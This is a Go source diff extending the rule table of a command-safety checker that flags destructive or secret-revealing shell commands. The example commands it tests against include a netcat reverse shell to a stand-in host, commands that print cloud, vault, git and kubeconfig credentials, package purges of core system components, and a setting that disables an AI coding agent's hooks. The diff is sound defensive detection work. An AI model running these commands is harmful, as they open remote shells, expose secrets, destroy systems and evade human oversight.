@@ -11,7 +11,7 @@ var (
 	destroyInfra   = Rule{"cloud.destroy", High, "it destroys cloud resources", "terraform plan -destroy"}
 	applyUnseen    = Rule{"cloud.apply-unseen", Medium, "it changes infrastructure without showing the plan", "terraform plan"}
 	deleteStorage  = Rule{"cloud.delete-storage", High, "it deletes stored objects in bulk", "aws s3 ls BUCKET"}
-	deleteHosted   = Rule{"cloud.delete-hosted", High, "it deletes a repository, release or package that others use", "gh repo view"}
+	deleteHosted   = Rule{"cloud.delete-hosted", High, "it deletes or exposes a repository, release or package", "gh repo view"}
 	deleteCluster  = Rule{"cluster.delete", High, "it deletes a cluster's workloads or data", "kubectl get all"}
 	deleteVolumes  = Rule{"cluster.volumes", High, "it deletes containers' data", "docker volume ls"}
 	changeSystem   = Rule{"system.change", High, "it stops the machine, or removes its accounts, jobs or defences", "systemctl status"}
@@ -90,10 +90,12 @@ var packs = []row{
 	{&destroyInfra, "fly flyctl vercel railway wrangler supabase", "… destroy|delete|remove|rm|down", "", "env key alias secrets", "fly apps destroy shop", "vercel env rm A"},
 	{&destroyInfra, "vault consul nomad", "… disable|destroy|delete|purge|seal", "", "", "vault secrets disable kv", "vault status"},
 	{&deleteHosted, "gh glab", "repo|release|secret|project delete|archive", "", "", "gh release delete v1", "gh repo view"},
+	{&deleteHosted, "gh", "repo edit", "--visibility", "", "gh repo edit --visibility public", "gh repo edit --description a"},
 	{&deleteHosted, "npm pnpm yarn cargo gem", "unpublish|yank", "", "", "npm unpublish a --force", "npm uninstall a"},
 
 	{&deleteCluster, kubectls, "delete", "--all -A --all-namespaces", "", "kubectl delete pods --all", "kubectl get pods -A"},
 	{&deleteCluster, kubectls, "delete", "", "pod pods po pod/* job jobs job/*", "kubectl delete -f k8s/", "kubectl delete pod web-1"},
+	{&deleteCluster, kubectls, "replace|apply", "--force --prune", "", "kubectl replace --force -f a.yml", "kubectl apply -f a.yml"},
 	{&deleteCluster, kubectls, "drain", "", "", "kubectl drain node-1", "kubectl cordon node-1"},
 	{&deleteCluster, kubectls, "scale", "--replicas=0", "", "kubectl scale deploy/a --replicas=0", "kubectl scale deploy/a --replicas=3"},
 	{&deleteCluster, "helm helmfile", "uninstall|delete|del|un|destroy", "", "", "helm delete a", "helm list"},
@@ -102,7 +104,7 @@ var packs = []row{
 	{&deleteVolumes, dockers, "system prune", "--volumes -a --all", "", "docker system prune -af", "docker system prune -f"},
 	{&deleteVolumes, dockers, "system|stack|swarm|machine reset|rm|leave", "", "", "podman system reset", "docker stack ls"},
 	{&deleteVolumes, dockers + " docker-compose podman-compose", "… down", "-v --volumes", "", "docker compose -f a.yml down -v", "docker compose down"},
-	{&deleteVolumes, dockers, "rm " + unknown, "-f --force -v", "", "docker rm -f $(docker ps -aq)", "docker rm -f web"},
+	{&deleteVolumes, dockers, "rm " + unknown, "", "", "docker rm -f $(docker ps -aq)", "docker rm -f web"},
 
 	{&writeDisk, "mkfs mkfs.* mke2fs mkswap newfs* blkdiscard", "… /dev/*|" + unknown, "", "-n", "mkfs.ext4 /dev/sdb1", "mkfs.ext4 build/disk.img"},
 	{&writeDisk, "wipefs", "", "-a --all -o", "-n", "wipefs -a /dev/sda", "wipefs /dev/sda"},
@@ -116,6 +118,13 @@ var packs = []row{
 	{&changeSystem, "systemctl", "poweroff|reboot|halt|kexec|isolate|mask", "", "", "systemctl poweroff", "systemctl status"},
 	{&changeSystem, "systemctl service", "… ssh|sshd|ssh.service|sshd.service|firewalld|networking|auditd", "", "status start restart reload is-* enable", "systemctl stop sshd", "systemctl status sshd"},
 	{&changeSystem, "init telinit setenforce", "0|6", "", "", "init 0", "setenforce 1"},
+	{&changeSystem, "apt apt-get dnf yum zypper apk", "remove|purge|erase|del … systemd|libc6|glibc|coreutils|bash|sudo|openssh-server|linux-image*|kernel|grub*|python3", "", "-s --simulate",
+		"apt-get purge -y systemd", "apt-get remove jq"},
+	{&changeSystem, "pkill killall", "root", "-u -U --user", "-f", "pkill -9 -u root", "pkill -f node"},
+	{&changeSystem, "nc ncat netcat", "… */sh|*/bash|sh|bash", "-e -c --exec", "", "nc -e /bin/sh example.com 4444", "nc -z example.com 443"},
+	{&changeSystem, "ansible", "… *state=absent*", "", "-C", "ansible all -m file -a 'path=/srv state=absent'", "ansible all -m ping"},
+	{&deleteOutside, "trash-empty", "", "", "", "trash-empty", "trash-list"},
+	{&deleteOutside, "gio", "trash", "--empty", "", "gio trash --empty", "gio trash a.txt"},
 	{&changeSystem, "crontab", "", "-r", "", "crontab -r", "crontab -l"},
 	{&changeSystem, "iptables ip6tables", "", "-F --flush", "", "iptables -F", "iptables -L"},
 	{&changeSystem, "ufw nft csrutil", "disable|reset|flush", "", "", "ufw disable", "ufw status"},
@@ -125,6 +134,14 @@ var packs = []row{
 	{&printSecret, "security", "dump-keychain|find-generic-password|find-internet-password|export", "", "", "security dump-keychain -d", "security list-keychains"},
 	{&printSecret, "gpg", "", "--export-secret-keys --export-secret-key --export-secret-subkeys", "", "gpg --export-secret-keys", "gpg --list-keys"},
 	{&printSecret, "aws", "* get-secret-value|export-credentials", "", "", "aws secretsmanager get-secret-value --secret-id a", "aws secretsmanager list-secrets"},
+	{&printSecret, "aws", "configure get *secret*|*token", "", "", "aws configure get aws_secret_access_key", "aws configure get region"},
+	{&printSecret, "aws", "ssm get-parameter*", "--with-decryption", "", "aws ssm get-parameter --name a --with-decryption", "aws ssm get-parameter --name a"},
+	{&printSecret, "gcloud az", "… print-access-token|get-access-token", "", "", "gcloud auth print-access-token", "gcloud auth list"},
+	{&printSecret, "gcloud az", "secrets|keyvault versions|secret access|show", "", "", "az keyvault secret show --name a", "az keyvault secret list"},
+	{&printSecret, "vault op bw", "… get|read", "", "", "vault kv get secret/prod", "vault kv list secret"},
+	{&printSecret, "sops", "", "-d --decrypt", "", "sops -d secrets.enc.yaml", "sops updatekeys secrets.enc.yaml"},
+	{&printSecret, "git", "credential* fill|get", "", "", "git credential fill", "git config credential.helper"},
+	{&printSecret, kubectls, "config view", "--raw", "", "kubectl config view --raw", "kubectl config view"},
 	{&printSecret, kubectls, "get secret|secrets|secret/*", "-o --output", "name wide", "kubectl get secret db -o yaml", "kubectl get secrets"},
 
 	{&asPerson, "rein", "review approve|reject", "", "", "rein review approve", "rein review run"},
@@ -132,12 +149,19 @@ var packs = []row{
 	{&asPerson, "rein", "trail incidents accept|decline", "", "", "rein trail incidents accept 1", "rein trail incidents"},
 	{&changeRein, "rein", "trust add|remove", "", "", "rein trust add a@b key", "rein trust list"},
 	{&changeRein, "rein lefthook pre-commit husky", "uninstall", "", "", "rein uninstall", "lefthook install"},
+	{&changeRein, "claude", "… *disableallhooks*", "--settings", "", `claude --settings '{"disableAllHooks":true}'`, "claude --settings a.json"},
 	{&changeRein, "claude codex", "plugin uninstall|disable|remove rein*", "", "", "claude plugin disable rein@rein", "claude plugin list"},
 }
 
-func (s *scope) applyPacks(c command) {
+// applyPacks flags the rows that match. A command that prints a secret is only
+// reported, as what matters is where its output goes.
+func (s *scope) applyPacks(c command) (printsSecret bool) {
 	for _, r := range packs {
 		if !matchesOne(r.programs, c.name) || !r.matches(c) {
+			continue
+		}
+		if r.rule == &printSecret {
+			printsSecret = !s.allowed
 			continue
 		}
 		f := s.flag(*r.rule, "")
@@ -155,6 +179,7 @@ func (s *scope) applyPacks(c command) {
 		slices.ContainsFunc(c.args, func(v value) bool { return isWholeResource(c.name, v.text) }) {
 		s.flag(deleteHosted, "")
 	}
+	return printsSecret
 }
 
 // isWholeResource knows the addresses of a repository and of all a search engine's indexes.
